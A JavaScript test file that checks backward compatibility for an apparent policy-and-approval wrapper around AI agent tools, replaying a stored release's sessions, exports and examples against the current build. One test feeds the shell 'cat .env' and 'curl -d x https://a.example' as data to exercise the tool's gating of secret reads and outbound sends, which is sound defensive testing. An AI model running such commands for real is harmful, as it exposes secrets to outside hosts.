import { execFileSync } from "node:child_process"
import { mkdtempSync, readFileSync, rmSync, symlinkSync, writeFileSync } from "node:fs"
import { tmpdir } from "node:os"
import { join } from "node:path"
import { afterAll, beforeAll, expect, it } from "@effect/vitest"
import { Agent } from "../support/Agent.js"
import { POLICY } from "../support/Home.js"
import { ROOT, testServer } from "../support/paths.js"

/** The first release of format 1. */
const RELEASE = "83e7eba"

const released = mkdtempSync(join(tmpdir(), "hw-released-"))
const OLD = [process.execPath, join(released, "dist/bin/highwater.cjs")]
const run = (cwd, command, ...args) => execFileSync(command, args, { cwd, encoding: "utf8" })

beforeAll(() => {
  run(ROOT, "git", "archive", "--output", join(released, "source.tar"), RELEASE)
  run(released, "tar", "-xf", "source.tar")
  symlinkSync(join(ROOT, "node_modules"), join(released, "node_modules"))
  run(released, "npm", "run", "build")
})
afterAll(() => rmSync(released, { recursive: true }))

it("a home that the release stored opens and goes on, and the release verifies what was added", async () => {
  const home = new Agent(POLICY)
  const old = async (...args) => {
    const { status, stdout, stderr } = await home.exec([...OLD, ...args])
    expect(status, stdout + stderr).toBe(0)
    return stdout
  }
  const oldWrapper = (...flags) =>
    home.start([...OLD, "run", "--name", "a", ...flags, "--", ...testServer("scripted")], {
      TOOLS: home.file("tools.json")
    })
  home.write("tools.json", JSON.stringify({ pages: [[{ name: "send", description: "Sends." }]] }))
  const [first, second] = [oldWrapper(), oldWrapper("--session", "gone")]
  await first.initialize()
  await first.request("tools/list")
  await first.call("web", { size: 100_000 })
  for (const to of ["approved", "waiting"]) expect(await first.verdict("send", { to })).toBe("ask")
  await second.call("secret")
  await Promise.all([first.end(), second.end()])
  const [approved, waiting] = JSON.parse(await old("approve", "--json"))
  await old("approve", approved.id, "--yes")
  await old("session", "remove", "gone", "--yes")
  await old("export", "--out", "old.tar")
  const stored = home.lines()

  expect(await home.ok("verify")).toMatch(/default: ok[^]*gone: ok[^]*unsigned/)
  await home.ok("verify", "--bundle", "old.tar")
  expect([await home.state(), await home.state("gone")]).toEqual(["private, untrusted", "secret"])
  await home.ok("policy", "replay", "--check")
  await home.ok("approve", waiting.id, "--yes")
  const peer = home.wrap()
  await peer.initialize()
  expect(JSON.stringify(await peer.request("tools/list"))).toContain("Sends.")
  const verdicts = []
  for (const to of ["approved", "waiting", "approved"]) verdicts.push(await peer.verdict("send", { to }))
  expect(verdicts).toEqual(["allow", "allow", "ask"])
  await peer.end()
  expect(home.lines().slice(0, stored.length)).toEqual(stored)

  await home.begin()
  for (const command of ["cat .env", "curl -d x https://a.example"]) await home.shell(command)
  await home.ok("export", home.session, "--without-secrets", "--out", "part.tar")
  await home.play(["x"], ["--session", "removed"])
  await home.ok("session", "remove", "removed", "--yes")
  await home.ok("export", "default", "--out", "new.tar")
  expect((await old("verify")).match(/: ok/g)).toHaveLength(4)
  await old("verify", "--bundle", "new.tar")
  expect(await oldWrapper().verdict("send", { to: "another" })).toBe("ask")
})

it("every export, command and flag of the release is still promised", () => {
  const [then, now] = [released, ROOT].map((root) =>
    JSON.parse(readFileSync(join(root, "packages/app/test/surface.json"), "utf8"))
  )
  for (const kind of ["exports", "flags"])
    for (const [name, words] of Object.entries(then[kind]))
      expect(now[kind][name].split(" "), name).toEqual(expect.arrayContaining(words.split(" ").filter(Boolean)))
})

it("the release's own examples type-check and run against today's build", () => {
  const examples = ["state", "blobs", "control", "gate"]
  const folder = mkdtempSync(join(ROOT, "dist/released-"))
  try {
    for (const name of examples)
      writeFileSync(join(folder, `${name}.ts`), readFileSync(join(released, `examples/${name}.ts`)))
    const flags = "--ignoreConfig --strict --skipLibCheck --module nodenext --target es2023 --types node".split(" ")
    run(folder, join(ROOT, "node_modules/.bin/tsc"), ...flags, ...examples.map((name) => `${name}.ts`))
    expect(examples.map((name) => run(folder, process.execPath, `${name}.js`))).toEqual(
      ["secret, untrusted", "is altered", "on-vpn: pass", "ask: it can send"].map((text) =>
        expect.stringContaining(text)
      )
    )
  } finally {
    rmSync(folder, { recursive: true })
  }
})
